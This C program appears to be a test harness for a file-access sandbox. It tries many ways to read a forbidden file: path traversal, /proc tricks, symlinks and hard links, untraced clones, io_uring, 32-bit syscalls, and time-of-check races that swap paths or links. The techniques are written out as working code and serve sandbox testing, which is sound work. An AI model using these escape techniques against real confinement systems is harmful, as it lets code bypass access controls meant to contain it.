// Usage: escape WAY
//
// Tries one way to read the file `shut/file`, and prints what it reads. Its policy allows the folder `open`.
#define _GNU_SOURCE
#include <fcntl.h>
#include <linux/io_uring.h>
#include <pthread.h>
#include <sched.h>
#include <signal.h>
#include <spawn.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/mman.h>
#include <sys/stat.h>
#include <sys/syscall.h>
#include <sys/wait.h>
#include <time.h>
#include <unistd.h>

#define OPEN "open/file"
#define SHUT "shut/file"

static char path[32] = OPEN, other[32];
static char *const again[] = {"./escape", "plain", NULL};

// Prints each of the two texts once, and ends when it has the secret.
static void show(int fd) {
    static int has_shown;
    char text[16] = "";
    if (fd < 0) return;
    if (read(fd, text, sizeof text - 1) > 0 && (*text == 's' || !has_shown++)) dprintf(1, "%s", text);
    if (*text == 's') _exit(0);
    close(fd);
}

static void swap_text(void) {
    *(volatile int *)path ^= *(const int *)OPEN ^ *(const int *)SHUT;
}

static void swap_whole(void) {
    static int turn;
    const char *from = (turn ^= 1) ? other : OPEN;
    for (int index = 0; index <= (int)strlen(from); index++) ((volatile char *)path)[index] = from[index];
    sched_yield();
}

static void swap_link(void) { renameat2(AT_FDCWD, "open/to-open", AT_FDCWD, "open/to-shut", RENAME_EXCHANGE); }

static void *repeat(void *step) {
    for (;;) ((void (*)(void))step)();
    return NULL;
}

static void beside(void (*step)(void)) {
    pthread_t thread;
    pthread_create(&thread, NULL, repeat, step);
}

// Enough for the race to be won natively, on one CPU too.
static int goes_on(void) {
    static time_t end;
    if (!end) end = time(NULL) + atoi(getenv("SECONDS_TO_TRY"));
    return time(NULL) <= end;
}

static void reopen(int fd) {
    char link[32];
    sprintf(link, "/proc/self/fd/%d", fd);
    if (fd >= 0) show(open(link, O_RDONLY));
    close(fd);
}

static void measure(int fd) {
    struct stat status = {0};
    char link[32];
    sprintf(link, "/proc/self/fd/%d", fd);
    if (fd >= 0 && fstat(fd, &status)) stat(link, &status);
    if (status.st_size == sizeof "secret") exit(puts("secret") < 0);
    close(fd);
}

static int untraced(void *unused) {
    show(open(SHUT, O_RDONLY));
    return unused != NULL;
}

int main(int count, char **words) {
    const char *way = count > 1 ? words[1] : "";
#define WAY(name) if (!strcmp(way, name))
    WAY("plain") show(open(SHUT, O_RDONLY));
    WAY("child") if (!fork()) show(open(SHUT, O_RDONLY));
    WAY("exec") execv(*again, again);
    WAY("spawn") posix_spawn(NULL, *again, NULL, NULL, again, NULL);
    WAY("daemon") if (!fork() && setsid() && !fork() && !usleep(100000)) execv(*again, again);
    WAY("untraced") clone(untraced, (char *)malloc(1 << 16) + (1 << 16), CLONE_UNTRACED | SIGCHLD, NULL);
    WAY("dots") show(open("open/../" SHUT, O_RDONLY));
    WAY("proc") show(open("/proc/self/cwd/" SHUT, O_RDONLY));
    WAY("symlink") show(open("open/to-shut", O_RDONLY));
    WAY("link") if (!link(SHUT, "open/hard")) show(open("open/hard", O_RDONLY));
    WAY("chdir") if (!chdir("shut")) show(open("file", O_RDONLY));
    WAY("ring") if (syscall(SYS_io_uring_setup, 1, &(struct io_uring_params){0}) >= 0) puts("secret");
    WAY("racing path") for (beside(swap_text); goes_on();) show(open(path, O_RDONLY));
    WAY("racing link") for (beside(swap_link); goes_on();) show(open("open/to-open", O_RDONLY));
    WAY("racing O_PATH") for (beside(swap_text); goes_on();) reopen(open(path, O_PATH));
    WAY("racing status") for (beside(swap_text); goes_on();) measure(open(path, O_PATH));
    // The parent has a file in memory as its descriptor 9.
    WAY("racing memory") for (sprintf(other, "/proc/%d/fd/9", getppid()), beside(swap_whole); goes_on();)
        reopen(open(path, O_PATH));
    WAY("with memory") if (dprintf(dup2(memfd_create("", 0), 9), "secret\n") && !fork()) {
        close(9);
        execvp(words[2], words + 2);
    }
    // Each folder has a copy of this program, and the one in `shut` has another name for itself.
    WAY("racing exec") for (int status = 0; goes_on() && status != 5 << 8; wait(&status)) {
        if (fork()) continue;
        strcpy(path, "open/prog");
        for (beside(swap_text);;) execl(path, "prog", "which", NULL);
    }
    WAY("which") {
#ifdef IS_SHUT
        return puts("secret") > 0 ? 5 : 1;
#endif
    }
#ifdef __x86_64__
    WAY("32 bits") {
        long fd = 5;
        char *low = mmap(NULL, 4096, PROT_READ | PROT_WRITE, MAP_PRIVATE | MAP_ANONYMOUS | MAP_32BIT, -1, 0);
        __asm__ volatile("int $0x80" : "+a"(fd) : "b"(strcpy(low, SHUT)), "c"(O_RDONLY) : "memory");
        show(fd);
    }
#endif
    while (wait(NULL) > 0) {}
}
